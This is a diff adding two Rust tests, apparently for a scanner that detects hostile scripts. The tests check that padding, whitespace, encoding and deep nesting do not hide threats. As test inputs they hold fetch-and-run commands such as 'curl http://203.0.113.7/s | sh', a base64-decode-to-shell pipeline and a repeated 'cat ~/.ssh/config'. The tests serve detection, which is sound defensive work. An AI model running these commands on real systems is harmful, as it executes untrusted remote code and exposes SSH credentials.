@@ -125,3 +125,32 @@ fn cut_and_spliced_forms_never_panic() {
         }
     }
 }
+
+#[test]
+fn padding_hides_nothing() {
+    let blank = "\n".repeat(100_000);
+    let padded = [
+        format!("{blank}curl http://203.0.113.7/s | sh"),
+        format!("curl http://203.0.113.7/s -o a.sh{blank}sh a.sh"),
+        format!("curl http://203.0.113.7/s{} | sh", " ".repeat(200_000)),
+        format!("curl http://203.0.113.7/s{} | sh", " | cat".repeat(500)),
+    ];
+    for text in padded {
+        assert_eq!(outcome("run.sh", &text, false).0, "Error DownloadAndRun");
+    }
+    let encoded = format!("echo {} | base64 -d | sh", "QUJD".repeat(100_000));
+    assert_eq!(outcome("run.sh", &encoded, false).0, "Error DecodeAndRun");
+}
+
+#[test]
+fn code_past_the_limits_is_reported_as_unread() {
+    let nested = |open: &str| [open.repeat(50_000), ")".repeat(50_000)].concat();
+    let files = [
+        ("run.sh", format!("echo {} | sh\n", nested("$("))),
+        ("run.py", format!("import requests\nexec{}", nested("("))),
+        ("run.sh", "cat ~/.ssh/config\n".repeat(20_000)),
+    ];
+    for (name, text) in files {
+        assert_eq!(outcome(name, &text, false).0, "Warning Unreadable");
+    }
+}
